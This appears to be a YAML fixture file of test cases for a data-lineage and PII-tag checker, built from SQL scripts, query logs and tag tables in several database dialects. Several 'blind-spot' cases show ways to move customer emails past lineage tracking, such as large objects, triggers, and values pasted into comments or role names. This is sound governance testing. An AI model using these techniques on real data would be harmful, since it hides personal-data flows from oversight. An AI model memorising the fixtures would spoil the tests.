    a.csv: |
      query_id,query_text,start_time,user_name,session_id,execution_status
      1-0,"create external table dw.contacts (id int, email string) location 's3://b/contacts'",2026-12-21 10:00:00,bob,1,SUCCESS
      1-1,"insert into dw.contacts select id, email from shop.customers",2026-12-21 10:00:01,bob,1,SUCCESS
  then:
    - b.csv: |
        query_id,query_text,start_time,user_name,session_id,execution_status
        2-0,drop table dw.contacts,2026-12-22 10:00:00,bob,2,SUCCESS
        2-1,"create external table dw.contacts (id int, email string) location 's3://b/contacts'",2026-12-22 10:00:01,bob,2,SUCCESS
a table is made again over its files:
  dialect: hive
  rule: gap
  files:
    job.sql: |
      create external table dw.contacts (id int, email string) location 's3://b/contacts';
      insert into dw.contacts select id, email from shop.customers;
      drop table dw.contacts;
      create external table dw.contacts (id int, email string) location 's3://b/contacts'
a large object outlives the table that names it:
  dialect: postgres
  rule: blind-spot
  files:
    job.sql: |
      create table dw.files as select 1 as id, lo_from_bytea(4711, convert_to(string_agg(email, ','),'UTF8')) as o from shop.customers;
      drop table dw.files;
      create table dw.body as select convert_from(lo_get(4711),'UTF8') as t;
a logged EXPLAIN whose ANALYZE is off:
  dialect: postgres
  rule: gap
  files:
    log.csv: |
      query_id,query_text,start_time,user_name,session_id,execution_status
      1-0,"create table dw.contacts as select id,email from shop.customers",2026-12-21 10:00:00,bob,1,SUCCESS
      1-1,"explain (analyze false, costs) delete from dw.contacts",2026-12-21 10:00:01,bob,1,SUCCESS
a tag in a file that dbt ignores:
  dialect: postgres
  rule: unmatched-tag
  files:
    p/dbt_project.yml: |
      name: p
      version: '1'
      profile: p
    p/models/s.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables: [{name: customers}]
    p/models/contacts.sql: |
      select id, email from {{ source('shop', 'customers') }}
    p/models/contacts.yml: |
      version: 2
      models:
      - name: contacts
        columns:
        - name: email
          tags: [pii]
    p/.dbtignore: |
      models/contacts.yml
a tag that denies across other words:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create table dw.contacts as select id, email from shop.customers;
    tags.csv: |
      asset,column,tag
      shop.customers,email,PHI
      dw.contacts,email,Not considered PHI
a tag that is said to be former:
  dialect: postgres
  rule: unmatched-tag
  files:
    job.sql: |
      create table dw.contacts as select id, email from shop.customers;
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.contacts,email,Formerly PII
a source tagged EPHI:
  dialect: snowflake
  rule: gap
  files:
    job.sql: |
      create table hr.staff (id int, dx varchar with tag (GOV.TAGS.DATA_CLASS='EPHI'));
      create table dw.kept as select id,dx from hr.staff;
a table is rebuilt from itself twice, in a log:
  dialect: duckdb
  rule: gap
  files:
    a.csv: |
      query_id,query_text,start_time,user_name,session_id,execution_status
      1-0,create or replace table dw.b as select * from shop.customers,2026-12-21 10:00:00,bob,1,SUCCESS
      1-1,create or replace table dw.b as select distinct * from dw.b,2026-12-21 10:00:01,bob,1,SUCCESS
      1-2,create or replace table dw.b as select distinct * from dw.b,2026-12-21 10:00:02,bob,1,SUCCESS
a table is rebuilt from itself, in a later log:
  dialect: duckdb
  rule: gap
  files:
    a.csv: |
      query_id,query_text,start_time,user_name,session_id,execution_status
      1-0,create or replace table dw.b as select * from shop.customers,2026-12-21 10:00:00,bob,1,SUCCESS
  then:
    - b.csv: |
        query_id,query_text,start_time,user_name,session_id,execution_status
        2-0,create or replace table dw.b as select distinct * from dw.b,2026-12-22 10:00:00,bob,2,SUCCESS
a table is overwritten from itself twice, in a log:
  dialect: snowflake
  rule: gap
  files:
    a.csv: |
      query_id,query_text,start_time,user_name,session_id,execution_status
      1-0,create or replace table dw.b as select * from shop.customers,2026-12-21 10:00:00,bob,1,SUCCESS
      1-1,insert overwrite into dw.b select distinct * from dw.b,2026-12-21 10:00:01,bob,1,SUCCESS
      1-2,insert overwrite into dw.b select distinct * from dw.b,2026-12-21 10:00:02,bob,1,SUCCESS
a view's table is replaced after a copy of the view:
  dialect: duckdb
  rule: gap
  files:
    job.sql: |
      create or replace table dw.b as select * from shop.customers;create view dw.v as select * from dw.b;create table dw.x as select * from dw.v;create or replace table dw.b as select 1 id, '' email
a table is rebuilt from its own view:
  dialect: duckdb
  rule: gap
  files:
    job.sql: |
      create or replace table dw.b as select * from shop.customers;create view dw.v as select * from dw.b;create or replace table dw.b as select * from dw.v
a logged trigger keeps whole rows of an earlier log's table:
  dialect: postgres
  rule: gap
  files:
    a.csv: |
      query_id,query_text,start_time,user_name,session_id,execution_status
      1-0,create table dw.a (like shop.customers),2026-12-21 10:00:00,bob,1,SUCCESS
      1-1,create table dw.c (note text),2026-12-21 10:00:01,bob,1,SUCCESS
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.a,email,PII
  then:
    - a.csv: |
        query_id,query_text,start_time,user_name,session_id,execution_status
        2-0,create function dw.f() returns trigger language plpgsql as $$ begin insert into dw.c (note) values (to_jsonb(new)::text); return new; end $$,2026-12-22 10:00:00,bob,2,SUCCESS
        2-1,create trigger t after insert on dw.a for each row execute function dw.f(),2026-12-22 10:00:01,bob,2,SUCCESS
        2-2,insert into dw.a select * from shop.customers,2026-12-22 10:00:02,bob,2,SUCCESS
a logged trigger's table is made again:
  dialect: postgres
  rule: gap
  files:
    a.csv: |
      query_id,query_text,start_time,user_name,session_id,execution_status
      1-0,create table dw.c (note text),2026-12-21 10:00:00,bob,1,SUCCESS
      1-1,create function dw.f() returns trigger language plpgsql as $$ begin insert into dw.c (note) values (new.email); return new; end $$,2026-12-21 10:00:01,bob,1,SUCCESS
      1-2,create trigger t after insert on shop.customers for each row execute function dw.f(),2026-12-21 10:00:02,bob,1,SUCCESS
      1-3,drop table dw.c,2026-12-21 10:00:03,bob,1,SUCCESS
      1-4,create table dw.c (note text),2026-12-21 10:00:04,bob,1,SUCCESS
a trigger keeps whole rows of a table whose columns are not known:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create function dw.f() returns trigger language plpgsql as $$ begin insert into dw.c (note) values (to_jsonb(new)::text); return new; end $$;
      create trigger t after insert on crm.people for each row execute function dw.f();
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      crm.people,email,PII
an upsert reads another table:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create table dw.a (id int primary key, email text);
      insert into dw.a values (1) on conflict (id) do update set email = (select max(email) from shop.customers);
a procedure reads a bare name in its own schema:
  dialect: tsql
  rule: gap
  files:
    job.sql: |
      create table dbo.customers (id int, email varchar(9));
      create table dw.x (e varchar(9));
      go
      create procedure shop.p as insert into dw.x select email from customers;
a view reads a bare name in its own schema:
  dialect: snowflake
  rule: gap
  files:
    job.sql: |
      create table dw.customers (id int, email text);
      use schema dw;
      create view shop.v as select email from customers;
a write to a name that another file has as a temporary table:
  dialect: postgres
  rule: blind-spot
  files:
    jobs/a.sql: |
      create temp table stage (email text);
    jobs/b.sql: |
      insert into stage select email from shop.customers;
a search path that is rolled back:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      set search_path to shop;
      begin;
      set search_path to demo;
      rollback;
      create table dw.x as select email from customers;
SET LOCAL outside a transaction:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      set search_path to shop;
      set local search_path to demo;
      create table dw.x as select email from customers;
a logged trigger function that no trigger runs:
  dialect: postgres
  rule: blind-spot
  files:
    a.csv: |
      query_id,query_text,start_time,user_name,session_id,execution_status
      1-0,create table dw.c (note text),2026-12-21 10:00:00,bob,1,SUCCESS
      1-1,create function dw.f() returns trigger language plpgsql as $$ begin insert into dw.c (note) values (new.email); return new; end $$,2026-12-21 10:00:01,bob,1,SUCCESS
a log fills a table that a script drops:
  dialect: snowflake
  rule: gap
  files:
    job.sql: |
      create or replace table dw.b as select * from shop.customers;
      drop table dw.b;
    a.csv: |
      query_id,query_text,start_time,user_name,session_id,execution_status
      1-0,create or replace table dw.b as select * from shop.customers,2026-12-21 10:00:00,bob,1,SUCCESS
a script restores a table that another drops:
  dialect: snowflake
  rule: gap
  files:
    job.sql: |
      create or replace table dw.b as select * from shop.customers;
      drop table dw.b;
    undo_it.sql: |
      undrop table dw.b;
a stream is read in a later log, after an overwrite:
  dialect: snowflake
  rule: gap
  files:
    a.csv: |
      query_id,query_text,start_time,user_name,session_id,execution_status
      1-0,create or replace table dw.b as select * from shop.customers,2026-12-21 10:00:00,bob,1,SUCCESS
      1-1,create stream dw.s on table dw.b,2026-12-21 10:00:01,bob,1,SUCCESS
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.b,email,PII
      dw.s,email,PII
  then:
    - b.csv: |
        query_id,query_text,start_time,user_name,session_id,execution_status
        2-0,truncate table dw.b,2026-12-22 10:00:00,bob,2,SUCCESS
        2-1,create table dw.x as select email from dw.s,2026-12-22 10:00:01,bob,2,SUCCESS
a column is renamed in one log, and its table copied in the next:
  dialect: snowflake
  rule: gap
  files:
    a.csv: |
      query_id,query_text,start_time,user_name,session_id,execution_status
      1-0,"create table dw.b as select id, email from shop.customers",2026-12-21 10:00:00,bob,1,SUCCESS
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.b,email,PII
      dw.b,addr,PII
      dw.c,email,PII
  then:
    - b.csv: |
        query_id,query_text,start_time,user_name,session_id,execution_status
        2-0,alter table dw.b rename column email to addr,2026-12-22 10:00:00,bob,2,SUCCESS
    - c.csv: |
        query_id,query_text,start_time,user_name,session_id,execution_status
        3-0,create table dw.c as select * from dw.b,2026-12-23 10:00:00,bob,3,SUCCESS
a stream hands on the rows that an overwrite removes:
  dialect: snowflake
  rule: gap
  files:
    job.sql: |
      create table dw.stg as select id,email from shop.customers;
      create stream dw.s on table dw.stg;
      insert overwrite into dw.stg select 1,'x';
      create table dw.changes as select id,email from dw.s;
a logged DELETE under SET ROWCOUNT:
  dialect: tsql
  rule: gap
  files:
    log.csv: |
      query_id,query_text,start_time,user_name,session_id,execution_status
      1-0,"select id,email into dw.contacts from shop.customers;
      ",2026-12-21 10:00:00,bob,1,SUCCESS
      1-1,set rowcount 500,2026-12-21 10:00:01,bob,1,SUCCESS
      1-2,delete from dw.contacts,2026-12-21 10:00:02,bob,1,SUCCESS
a logged DELETE under row security:
  dialect: postgres
  rule: gap
  files:
    log.csv: |
      query_id,query_text,start_time,user_name,session_id,execution_status
      1-0,"create table dw.contacts as select id, email from shop.customers;
      ",2026-12-21 10:00:00,bob,1,SUCCESS
      1-1,alter table dw.contacts enable row level security,2026-12-21 10:00:01,bob,1,SUCCESS
      1-2,create policy p on dw.contacts using (id<0),2026-12-21 10:00:02,bob,1,SUCCESS
      1-3,grant all on dw.contacts to app,2026-12-21 10:00:03,bob,1,SUCCESS
      1-4,set role app,2026-12-21 10:00:04,bob,1,SUCCESS
      1-5,delete from dw.contacts,2026-12-21 10:00:05,bob,1,SUCCESS
a view's other column is known only from its logged creation:
  dialect: snowflake
  rule: gap
  files:
    h.csv: |
      query_id,query_start_time,user_name,direct_objects_accessed,base_objects_accessed,objects_modified,object_modified_by_ddl
      p,2026-12-20 10:00:00,bob,"[{""objectDomain"": ""Table"", ""objectName"": ""DB.SHOP.CUSTOMERS"", ""objectId"": 1249, ""columns"": []}]","[{""objectDomain"": ""Table"", ""objectName"": ""DB.SHOP.CUSTOMERS"", ""objectId"": 1249, ""columns"": []}]",[],"{""objectDomain"": ""View"", ""objectName"": ""DB.DW.V"", ""operationType"": ""CREATE"", ""properties"": {""columns"": {""EMAIL"": {""subOperationType"": ""ADD""}, ""COUNTRY"": {""subOperationType"": ""ADD""}}}}"
      q,2026-12-21 10:00:00,bob,"[{""objectDomain"": ""View"", ""objectName"": ""DB.DW.V"", ""objectId"": 467, ""columns"": [{""columnName"": ""COUNTRY""}]}]","[{""objectDomain"": ""Table"", ""objectName"": ""DB.SHOP.CUSTOMERS"", ""objectId"": 1249, ""columns"": [{""columnName"": ""COUNTRY""}]}]",[],
a later log swaps in a table that lacks the tag:
  dialect: snowflake
  rule: unmatched-tag
  files:
    a.csv: |
      query_id,query_text,start_time,user_name,session_id,execution_status
      1-0,create or replace table dw.b as select * from shop.customers,2026-12-21 10:00:00,bob,1,SUCCESS
      1-1,alter table dw.b modify column email set tag gov.tags.pii = 'e',2026-12-21 10:00:01,bob,1,SUCCESS
  then:
    - b.csv: |
        query_id,query_text,start_time,user_name,session_id,execution_status
        2-0,create or replace table dw.new as select * from shop.customers,2026-12-22 10:00:00,bob,2,SUCCESS
        2-1,alter table dw.new swap with dw.b,2026-12-22 10:00:01,bob,2,SUCCESS
        2-2,drop table dw.new,2026-12-22 10:00:02,bob,2,SUCCESS
a later log puts an untagged clone in a tagged table's place:
  dialect: snowflake
  rule: unmatched-tag
  files:
    a.csv: |
      query_id,query_text,start_time,user_name,session_id,execution_status
      1-0,create or replace table dw.b as select * from shop.customers,2026-12-21 10:00:00,bob,1,SUCCESS
      1-1,alter table dw.b modify column email set tag gov.tags.pii = 'e',2026-12-21 10:00:01,bob,1,SUCCESS
  then:
    - b.csv: |
        query_id,query_text,start_time,user_name,session_id,execution_status
        2-0,create or replace table dw.new as select * from shop.customers,2026-12-22 10:00:00,bob,2,SUCCESS
        2-1,create or replace table dw.b clone dw.new,2026-12-22 10:00:01,bob,2,SUCCESS
        2-2,drop table dw.new,2026-12-22 10:00:02,bob,2,SUCCESS
rejected rows go to Oracle's default error table:
  dialect: oracle
  rule: gap
  files:
    job.sql: |
      create table dw.contacts (id int, email varchar2(20));
      begin dbms_errlog.create_error_log('DW.CONTACTS'); end;
      /
      insert into dw.contacts select id,email from shop.customers log errors reject limit unlimited;
  then:
    - t2.csv: |
        asset,column,tag
        dw.contacts,email,PII
logged queries differ only in the pattern of COLUMNS:
  dialect: duckdb
  rule: gap
  files:
    l.csv: |
      query_id,query_text,start_time,user_name,session_id,execution_status
      1-0,create or replace table dw.x as select columns('id|country') from shop.customers,2026-12-21 10:00:00,bob,1,SUCCESS
      1-1,create or replace table dw.x as select columns('id|email') from shop.customers,2026-12-21 10:00:01,bob,1,SUCCESS
logged queries differ only in the key that they remove:
  dialect: postgres
  rule: gap
  files:
    l.csv: |
      query_id,query_text,start_time,user_name,session_id,execution_status
      1-0,insert into dw.x (j) select to_jsonb(c) - 'email' from shop.customers c,2026-12-21 10:00:00,bob,1,SUCCESS
      1-1,insert into dw.x (j) select to_jsonb(c) - 'country' from shop.customers c,2026-12-21 10:00:01,bob,1,SUCCESS
Power Query pivots on the address:
  dialect: postgres
  rule: gap
  files:
    M.SemanticModel/model.bim: |
      {"name": "M", "model": {"tables": [{"name": "C", "columns": [{"name": "country", "sourceColumn": "country"}, {"name": "ann@x.de", "sourceColumn": "ann@x.de"}], "partitions": [{"name": "C", "mode": "import", "source": {"type": "m", "expression": "let S = PostgreSQL.Database(\"db\",\"db\"), T = S{[Schema=\"shop\",Item=\"customers\"]}[Data], K=Table.SelectColumns(T,{\"id\",\"country\",\"email\"}), R=Table.Pivot(K,List.Distinct(K[email]),\"email\",\"id\",List.Count) in R"}}]}]}}
a tag that is to be confirmed:
  dialect: postgres
  rule: unmatched-tag
  files:
    job.sql: |
      create table dw.contacts as select id, email from shop.customers;
    t2.csv: |
      asset,column,tag
      dw.contacts,email,pii_exempt
      dw.contacts,email,PII - to be confirmed
a dbt model takes all of a source that only the store describes:
  dialect: postgres
  rule: gap
  files:
    x.sql: |
      create table dw.x (id int);
  then:
    - p/dbt_project.yml: |
        name: p
        version: '1'
        profile: p
      p/models/s.yml: |
        version: 2
        sources:
        - name: shop
          schema: shop
          tables: [{name: customers}]
      p/models/k.sql: |
        select * from {{ source('shop', 'customers') }}
a database role is granted to a share:
  dialect: snowflake
  rule: gap
  files:
    job.sql: |
      create table db.dw.contacts (id int, email varchar with tag (gov.tags.pii='email'));
      grant select on table db.dw.contacts to database role db.r;
      grant database role db.r to share s;
a tag that records a scan:
  dialect: postgres
  rule: unmatched-tag
  files:
    job.sql: |
      create table dw.contacts as select id, email from shop.customers;
    more.csv: |
      asset,column,tag,value
      dw.contacts,,PII_SCAN_STATUS,completed
a notebook without a run reads and then writes:
  dialect: databricks
  rule: gap
  files:
    c.csv: |
      workspace_id,entity_type,entity_id,entity_run_id,source_table_full_name,source_path,source_type,source_column_name,target_table_full_name,target_path,target_type,target_column_name,created_by,event_time,entity_metadata
      1,NOTEBOOK,j1,,main.shop.customers,,TABLE,email,,,,,bob,2026-12-20T10:00:00Z,
    t.csv: |
      workspace_id,entity_type,entity_id,entity_run_id,source_table_full_name,source_path,source_type,target_table_full_name,target_path,target_type,created_by,event_time,entity_metadata
      1,NOTEBOOK,j1,,main.shop.customers,,TABLE,,,,bob,2026-12-20T10:00:00Z,
      1,NOTEBOOK,j1,,,,,main.dw.contacts,,TABLE,bob,2026-12-20T10:01:00Z,
a Databricks run is split over two exports:
  dialect: databricks
  rule: gap
  files:
    t1.csv: |
      workspace_id,entity_type,entity_id,entity_run_id,source_table_full_name,source_path,source_type,target_table_full_name,target_path,target_type,created_by,event_time,entity_metadata
      1,JOB,j1,r1,main.shop.customers,,TABLE,,,,bob,2026-12-20T10:00:00Z,
  then:
    - t1.csv: |
        workspace_id,entity_type,entity_id,entity_run_id,source_table_full_name,source_path,source_type,target_table_full_name,target_path,target_type,created_by,event_time,entity_metadata
        1,JOB,j1,r1,,,,main.dw.contacts,,TABLE,bob,2026-12-20T10:01:00Z,
a tag whose row is marked as deleted:
  dialect: postgres
  rule: unmatched-tag
  files:
    job.sql: |
      create table dw.contacts as select id, email from shop.customers;
    t.csv: |
      asset,column,tag,is_deleted
      dw.contacts,email,PII,true
a tag whose row is not the current one:
  dialect: postgres
  rule: unmatched-tag
  files:
    job.sql: |
      create table dw.contacts as select id, email from shop.customers;
    t.csv: |
      asset,column,tag,is_current
      dw.contacts,email,PII,false
      dw.contacts,email,Public,true
a tag that only sets a retention:
  dialect: postgres
  rule: unmatched-tag
  files:
    p/dbt_project.yml: |
      name: p
      version: '1'
      profile: p
    p/models/s.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables: [{name: customers}]
    p/models/contacts.sql: |
      select id,email from {{ source('shop', 'customers') }}
    p/models/c.yml: |
      version: 2
      models:
      - name: contacts
        meta: {pii_retention_days: 30}
a table's tag lists other columns:
  dialect: databricks
  rule: unmatched-tag
  files:
    job.sql: |
      create table dw.contacts as select id,email,'' phone from shop.customers;
      alter table dw.contacts set tags ('pii_columns'='phone');
a tag that asks for tagging:
  dialect: postgres
  rule: unmatched-tag
  files:
    p/dbt_project.yml: |
      name: p
      version: '1'
      profile: p
    p/models/s.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables: [{name: customers}]
    p/models/contacts.sql: |
      select id,email from {{ source('shop', 'customers') }}
    p/models/c.yml: |
      version: 2
      models:
      - name: contacts
        config: {tags: [needs_pii_tagging]}
a table made from the result of its user's last query:
  dialect: snowflake
  rule: gap
  files:
    ah.jsonl: |
      {"query_start_time": "2026-12-21 10:00:00", "user_name": "ANA", "direct_objects_accessed": [{"objectDomain": "Table", "objectName": "DB.SHOP.CUSTOMERS", "columns": [{"columnName": "ID"}, {"columnName": "EMAIL"}]}], "base_objects_accessed": [{"objectDomain": "Table", "objectName": "DB.SHOP.CUSTOMERS", "columns": [{"columnName": "ID"}, {"columnName": "EMAIL"}]}], "objects_modified": []}
      {"query_start_time": "2026-12-21 10:01:00", "user_name": "ANA", "direct_objects_accessed": [], "base_objects_accessed": [], "objects_modified": [{"objectDomain": "Table", "objectName": "DB.DW.KEPT", "columns": [{"columnName": "ID"}, {"columnName": "EMAIL"}]}]}
a procedure's child query writes what an earlier one read:
  dialect: snowflake
  rule: gap
  files:
    ah.jsonl: |
      {"query_start_time": "2026-12-21 10:00:00", "user_name": "ANA", "direct_objects_accessed": [{"objectDomain": "Table", "objectName": "DB.SHOP.CUSTOMERS", "columns": [{"columnName": "EMAIL"}]}], "base_objects_accessed": [{"objectDomain": "Table", "objectName": "DB.SHOP.CUSTOMERS", "columns": [{"columnName": "EMAIL"}]}], "objects_modified": [], "root_query_id": "q1"}
      {"query_start_time": "2026-12-21 10:00:01", "user_name": "ANA", "direct_objects_accessed": [], "base_objects_accessed": [], "objects_modified": [{"objectDomain": "Table", "objectName": "DB.OPS.OUTBOX", "columns": [{"columnName": "ADDRESS"}]}], "root_query_id": "q1"}
a view that only the access history sees redefined:
  dialect: snowflake
  rule: blind-spot
  files:
    v.sql: |
      create view db.dw.v as select id from shop.customers;
    ah.jsonl: |
      {"query_start_time": "2026-12-21 10:00:00", "user_name": "ANA", "direct_objects_accessed": [], "base_objects_accessed": [], "objects_modified": [], "object_modified_by_ddl": {"objectDomain": "View", "objectName": "DB.DW.V", "operationType": "REPLACE", "properties": {"columns": {"ID": {"subOperationType": "ADD"}, "EMAIL": {"subOperationType": "ADD"}}}}}
a log reads a column that a view's loaded definition lacks:
  dialect: postgres
  rule: blind-spot
  files:
    v.sql: |
      create view dw.v as select id from shop.customers;
  then:
    - log.csv: |
        query_text,start_time
        create table dw.x as select email from dw.v,2026-12-21 10:00
a stream whose sink another feed truncates:
  dialect: postgres
  rule: gap
  files:
    e.jsonl: |
      {"eventType": "START", "eventTime": "2026-12-21T10:00:00Z", "run": {"runId": "sink"}, "job": {"namespace": "n", "name": "sink", "facets": {"jobType": {"processingType": "STREAMING", "integration": "FLINK"}}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers"}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.live"}]}
  then:
    - log.csv: |
        query_text,start_time
        truncate dw.live,2026-12-22 10:00
a tag that names a schedule:
  dialect: snowflake
  rule: unmatched-tag
  files:
    p/dbt_project.yml: |
      name: p
    p/models/m.sql: |
      {{ config(tags=['pii_nightly']) }} select email from shop.customers
a column that is marked both ways:
  dialect: postgres
  rule: unmatched-tag
  files:
    job.sql: |
      create table dw.x as select email from shop.customers;
    more.csv: |
      asset,column,tag,value
      dw.x,email,pii,
      dw.x,email,pii,false
Postgres refuses to replace a view with a narrower one:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create view dw.v as select id, email from shop.customers;
      create or replace view dw.v as select id from shop.customers;
a tagged schema is replaced, then filled:
  dialect: snowflake
  rule: unmatched-tag
  files:
    job.sql: |
      create schema dw with tag (gov.t.pii = 'yes');
      create or replace schema dw;
      create table dw.x as select email from shop.customers;
a tagged schema is renamed, and its name is used again:
  dialect: snowflake
  rule: unmatched-tag
  files:
    job.sql: |
      create schema dw with tag (gov.t.pii = 'yes');
      alter schema dw rename to old;
      create schema if not exists dw;
      create table dw.x as select email from shop.customers;
a log replaces a schema that a script tagged:
  dialect: snowflake
  rule: unmatched-tag
  files:
    setup.sql: |
      create schema dw with tag (gov.t.pii = 'yes');
  then:
    - log.csv: |
        query_text,start_time
        create or replace schema dw,2026-12-21 10:00
        create table dw.x as select email from shop.customers,2026-12-21 10:01
the access history replaces the database of a tagged schema:
  dialect: snowflake
  rule: unmatched-tag
  files:
    setup.sql: |
      create schema db.dw with tag (gov.t.pii = 'yes');
    ah.jsonl: |
      {"query_start_time": "2026-12-21 09:00:00", "user_name": "ANA", "direct_objects_accessed": [], "base_objects_accessed": [], "objects_modified": [], "object_modified_by_ddl": {"objectDomain": "Database", "objectName": "DB", "operationType": "REPLACE", "properties": {}}}
      {"query_start_time": "2026-12-21 10:00:00", "user_name": "ANA", "direct_objects_accessed": [{"objectDomain": "Table", "objectName": "DB.SHOP.CUSTOMERS", "columns": [{"columnName": "EMAIL"}]}], "base_objects_accessed": [{"objectDomain": "Table", "objectName": "DB.SHOP.CUSTOMERS", "columns": [{"columnName": "EMAIL"}]}], "objects_modified": [{"objectDomain": "Table", "objectName": "DB.DW.X", "columns": [{"columnName": "EMAIL", "directSources": [{"objectDomain": "Table", "objectName": "DB.SHOP.CUSTOMERS", "columnName": "EMAIL"}], "baseSources": [{"objectDomain": "Table", "objectName": "DB.SHOP.CUSTOMERS", "columnName": "EMAIL"}]}]}]}
a stage with a table's name has the tag:
  rule: unmatched-tag
  files:
    ah.jsonl: |
      {"query_start_time": "2026-12-21 10:00:00", "user_name": "ANA", "direct_objects_accessed": [{"objectDomain": "Table", "objectName": "DB.SHOP.CUSTOMERS", "columns": [{"columnName": "EMAIL"}]}], "base_objects_accessed": [{"objectDomain": "Table", "objectName": "DB.SHOP.CUSTOMERS", "columns": [{"columnName": "EMAIL"}]}], "objects_modified": [{"objectDomain": "Table", "objectName": "DB.DW.X", "columns": [{"columnName": "EMAIL", "directSources": [{"objectDomain": "Table", "objectName": "DB.SHOP.CUSTOMERS", "columnName": "EMAIL"}], "baseSources": [{"objectDomain": "Table", "objectName": "DB.SHOP.CUSTOMERS", "columnName": "EMAIL"}]}]}]}
    export.csv: |
      TAG_NAME,TAG_VALUE,OBJECT_DATABASE,OBJECT_SCHEMA,OBJECT_NAME,DOMAIN,COLUMN_NAME
      PII,email,DB,DW,X,STAGE,
a stage with a table's name is dropped:
  rule: gap
  files:
    ah.jsonl: |
      {"query_start_time": "2026-12-21 10:00:00", "user_name": "ANA", "direct_objects_accessed": [{"objectDomain": "Table", "objectName": "DB.SHOP.CUSTOMERS", "columns": [{"columnName": "EMAIL"}]}], "base_objects_accessed": [{"objectDomain": "Table", "objectName": "DB.SHOP.CUSTOMERS", "columns": [{"columnName": "EMAIL"}]}], "objects_modified": [{"objectDomain": "Table", "objectName": "DB.DW.X", "columns": [{"columnName": "EMAIL", "directSources": [{"objectDomain": "Table", "objectName": "DB.SHOP.CUSTOMERS", "columnName": "EMAIL"}], "baseSources": [{"objectDomain": "Table", "objectName": "DB.SHOP.CUSTOMERS", "columnName": "EMAIL"}]}]}]}
      {"query_start_time": "2026-12-21 11:00:00", "user_name": "ANA", "direct_objects_accessed": [], "base_objects_accessed": [], "objects_modified": [], "object_modified_by_ddl": {"objectDomain": "Stage", "objectName": "DB.DW.X", "operationType": "DROP", "properties": {}}}
a temporary namesake is renamed in the access history:
  rule: gap
  files:
    ah.jsonl: |
      {"query_start_time": "2026-12-21 10:00:00", "user_name": "ANA", "direct_objects_accessed": [{"objectDomain": "Table", "objectName": "DB.SHOP.CUSTOMERS", "columns": [{"columnName": "EMAIL"}]}], "base_objects_accessed": [{"objectDomain": "Table", "objectName": "DB.SHOP.CUSTOMERS", "columns": [{"columnName": "EMAIL"}]}], "objects_modified": [{"objectDomain": "Table", "objectName": "DB.DW.X", "columns": [{"columnName": "EMAIL", "directSources": [{"objectDomain": "Table", "objectName": "DB.SHOP.CUSTOMERS", "columnName": "EMAIL"}], "baseSources": [{"objectDomain": "Table", "objectName": "DB.SHOP.CUSTOMERS", "columnName": "EMAIL"}]}]}]}
      {"query_start_time": "2026-12-21 11:00:00", "user_name": "ANA", "direct_objects_accessed": [], "base_objects_accessed": [], "objects_modified": [], "object_modified_by_ddl": {"objectDomain": "Table", "objectName": "DB.DW.X", "operationType": "CREATE", "properties": {}}}
      {"query_start_time": "2026-12-21 11:01:00", "user_name": "ANA", "direct_objects_accessed": [], "base_objects_accessed": [], "objects_modified": [], "object_modified_by_ddl": {"objectDomain": "Table", "objectName": "DB.DW.X", "operationType": "ALTER", "properties": {"objectName": "DB.DW.Y"}}}
      {"query_start_time": "2026-12-21 11:02:00", "user_name": "ANA", "direct_objects_accessed": [], "base_objects_accessed": [], "objects_modified": [], "object_modified_by_ddl": {"objectDomain": "Table", "objectName": "DB.DW.Y", "operationType": "DROP", "properties": {}}}
a value is pasted into a column's default:
  dialect: postgres
  rule: blind-spot
  files:
    job.sql: |
      create table dw.x (id int, c text);
      do $$ declare e text; begin select email into e from shop.customers limit 1; execute format('alter table dw.x add column contact text default %L', e); end $$;
a value is pasted into a comment:
  dialect: postgres
  rule: blind-spot
  files:
    job.sql: |
      create table dw.x (id int, c text);
      do $$ declare e text; begin select email into e from shop.customers limit 1; execute 'comment on table dw.x is ' || quote_literal(e); end $$;
a value names a role:
  dialect: postgres
  rule: blind-spot
  files:
    job.sql: |
      create table dw.x (id int, c text);
      do $$ declare e text; begin select email into e from shop.customers limit 1; execute format('create role %I', e); end $$;
a dbt project's own source() moves the table:
  dialect: snowflake
  rule: gap
  files:
    p/dbt_project.yml: |
      name: p
    p/models/src.yml: |
      sources: [{name: demo, tables: [{name: customers}]}]
    p/models/m.sql: |
      select email from {{ source('demo', 'customers') }}
    p/macros/source.sql: |
      {% macro source(a, b) %}{{ return(builtins.source(a, b).replace_path(schema='shop')) }}{% endmacro %}
a ClickHouse alias hides a column:
  dialect: clickhouse
  rule: gap
  files:
    job.sql: |
      create table dw.x engine = Log as select email as country, upper(country) as shout from shop.customers;
      alter table dw.x drop column country;
a tag that is not approved:
  rule: unmatched-tag
  files:
    job.sql: |
      create table dw.x as select email from shop.customers;
    more.csv: |
      table,column,classification,approved
      dw.x,email,PII,No
a later run of a job has no column lineage:
  rule: gap
  files:
    columns.csv: |
      asset,column
      main.dw.x,id
      main.dw.x,email
    l/column.csv: |
      source_table_full_name,source_column_name,target_table_full_name,target_column_name,event_time,entity_type,entity_id,entity_run_id
      main.shop.customers,id,main.dw.x,id,2026-12-21 10:00,JOB,7,r1
    l/table.csv: |
      source_table_full_name,target_table_full_name,event_time,entity_type,entity_id,entity_run_id
      main.shop.customers,main.dw.x,2026-12-22 10:00,JOB,7,r2
an event drops a namesake on another server:
  rule: gap
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2026-12-21T10:00:00Z", "run": {"runId": "copy"}, "job": {"namespace": "n", "name": "copy", "facets": {}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers"}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.x"}]}
  then:
    - e.jsonl: |
